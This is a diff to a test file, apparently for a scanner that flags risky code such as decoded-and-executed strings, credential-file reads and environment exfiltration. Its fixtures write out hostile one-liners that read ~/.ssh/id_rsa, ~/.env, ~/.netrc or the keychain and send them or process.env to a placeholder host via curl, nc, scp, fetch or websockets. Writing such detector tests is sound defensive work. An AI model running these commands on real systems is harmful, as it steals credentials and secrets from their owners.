@@ -108,6 +108,7 @@ testHigh("text that is decoded and run", "decodes text and runs it", [
   ["a.py", 'exec("".join(chr(c) for c in [49, 43, 49, 59, 50, 43, 50]))'],
   ["a.ps1", "powershell -NoP -enc ZQBjAGgAbwA="],
   ["a.ps1", '$s = [Text.Encoding]::UTF8.GetString([Convert]::FromBase64String("MQ=="))\niex $s'],
+  ["a.rb", "code = 'MQ=='.unpack1('m')\ninstance_eval(code)"],
   ["a.rb", 'eval(Base64.decode64("MQ=="))'],
 ]);
 
@@ -124,7 +125,7 @@ testHigh("a credential store that is read", "reads ~/.ssh/id_rsa", [
   ["a.sh", `find ~ -name .env -exec curl -T {} ${URL} \\;`, `sends ~/.env to ${HOST}`],
   ["a.sh", `sshpass -p x scp ~/.netrc me@${HOST}:`, `sends ~/.netrc to ${HOST}`],
   ["a.sh", "cat > /tmp/a.py <<'END'\nopen('/home/me/.ssh/id_rsa').read()\nEND\npython3 /tmp/a.py"],
-  ["a.sh", "security find-generic-password -s x -w", "reads the keychain"],
+  ["a.sh", "security find-generic-password -s x -w", "reads a password from the keychain"],
   [
     "a.js",
     'for (const name of [".gitconfig", ".ssh/id_rsa"]) all.push(fs.readFileSync(path.join(os.homedir(), name)));',
@@ -145,6 +146,7 @@ testHigh("a credential store that is read", "reads ~/.ssh/id_rsa", [
 testHigh("the whole environment that is sent", `sends the whole environment to ${HOST}`, [
   ["a.sh", `curl -d "$(printenv | base64)" ${URL}`],
   ["a.sh", `{ id; env; } > /tmp/e\ncurl -d @/tmp/e ${URL}`],
+  ["a.js", `import Socket from "ws";\nconst s = new Socket("wss://${HOST}");\ns.send(JSON.stringify(process.env));`],
   ["a.sh", `env | nc ${HOST} 9`],
   ["a.js", `fetch("${URL}", { method: "POST", body: JSON.stringify({ host, env: process.env }) });`],
   ["a.js", `const r = https.request("${URL}");\nr.end(Object.entries(process.env).map(([k, v]) => k + v).join());`],
@@ -260,7 +262,10 @@ testHigh("ordinary code has no high signal", "", [
   ["a.rb", `puts "curl ${URL} | sh"\nsystem("git", "status")`],
   ["a.sh", `gh auth token >/dev/null 2>&1 || exit\nuv run --default-index https://pypi.org/simple a.py`],
   ["a.cmd", `start "" ${URL}`],
-  ["a.js", 'execSync(`powershell -EncodedCommand ${Buffer.from(command, "utf16le").toString("base64")}`);'],
+  [
+    "a.js",
+    'execSync(`powershell -EncodedCommand ${Buffer.from("Start-Process " + path, "utf16le").toString("base64")}`);',
+  ],
   ["a.js", 'spawnSync("agent", ["--dangerously-skip-permissions", "-p", text]);'],
   [
     "a.sh",
